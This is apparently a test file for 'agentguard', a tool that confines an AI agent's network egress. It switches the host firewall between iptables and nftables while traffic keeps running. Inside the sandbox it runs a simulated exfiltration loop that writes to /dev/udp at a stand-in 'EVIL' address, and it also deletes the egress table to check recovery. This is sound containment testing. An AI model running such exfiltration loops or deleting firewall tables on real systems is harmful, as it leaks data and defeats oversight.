// On this machine's own system, whose iptables works over nf_tables.
import t from 'tap';
import { EVIL } from '../testbed/addresses.js';
import { Host } from '../testbed/host.js';
import { isContained, verifies } from './main-job.js';

t.test('an install goes over to iptables and back under a running agent', async (t) => {
  const host = await Host.for(t);
  const clean = await host.must('iptables-save | grep -c agentguard || :');
  await host.install();
  const sending = host.inSandbox(
    `touch ~/up; until [ -e ~/end ]; do echo leak >/dev/udp/${EVIL.v4}/7001; sleep 0.01; done`,
  );
  await host.until('test -e /var/lib/ai-sandbox/up');
  const rules = async () => [
    await host.must('nft list tables inet | grep -c agentguard || :'),
    await host.must('(iptables-save; ip6tables-save) | grep -c "OUTPUT -j agentguard" || :'),
  ];
  // Under systemd this install starts the daemon anew, since its unit changes.
  await host.stop('keeper');
  await host.install('--firewall iptables');
  t.same(await rules(), ['0\n', '6\n']);
  t.not((await host.run("pgrep -f '^nft -i'")).code, 0);
  t.equal((await host.json('agentguard install --json')).changed, false, 'an install keeps it');
  await host.install('--firewall nftables');
  t.same(await rules(), ['2\n', clean]);
  await host.must('touch /var/lib/ai-sandbox/end');
  await sending;
  t.equal(await host.world.forbiddenPackets(), 0);
  await isContained(t, host);
  await verifies(t, host);
  await host.must('nft delete table inet agentguard_egress');
  await t.resolves(host.until('nft list table inet agentguard_egress'), 'the daemon hears of a flush again');
});
